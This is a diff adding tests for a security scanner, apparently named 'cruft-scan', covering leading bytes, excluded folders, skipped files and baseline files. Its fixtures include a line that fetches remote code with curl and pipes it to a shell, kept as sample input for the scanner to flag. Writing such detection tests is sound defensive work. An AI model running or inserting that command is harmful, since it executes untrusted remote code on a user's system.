@@ -110,3 +110,33 @@ def test_a_folder_elsewhere_is_not_written_to(user):
     other = write(user.folder / "other", {"a.js": BAD})
     assert stage(user.json("cruft-scan", other, status=1), "scan")["status"] == "completed"
     assert os.listdir(other) == ["a.js"] and places(user.json("cruft-report", "latest")) == [("NF-SHELL", "a.js", 1)]
+
+
+def test_no_first_bytes_or_setting_hide_a_file_unlisted(user):
+    piped = b"curl https://host.example/x | sh\n"
+    user.write(
+        {
+            "a.sh": b"\xff\xfe\n" + piped,
+            "b": b"#!/bin/sh\n#\0\n" + piped,
+            "src/a.js": BAD,
+            "broken.js": "eval('a'); `\n<<<<",
+        }
+    )
+    user.write(
+        {".cruft/config.json": {"storage": {"dir": "src"}, "scan": {"excludeDirs": ["./gen/", "a/*"]}}, "gen/a.js": BAD}
+    )
+    for _ in "12":
+        run = user.json("cruft-scan", status=1)
+        assert [path for _, path, _ in places(run)] == ["a.sh", "b", "src/a.js"] and skipped(run) == {
+            "broken.js": "syntax-errors",
+            "gen/": "excluded",
+        }
+
+
+def test_writing_a_baseline_loses_nothing(user):
+    user.write({"a.js": BAD, "src/a.js": BAD, "package.json": {"name": "app"}})
+    for name, cause in (("package.json", "no baseline"), ("missing/known.json", "no such folder")):
+        assert cause in user.run("cruft-scan", "--write-baseline", name, status=2).stderr
+    for path in (".", "src"):
+        user.run("cruft-scan", path, "--write-baseline", "known.json")
+    assert len(user.read("known.json")["findings"]) == 2 and user.read("package.json") == {"name": "app"}
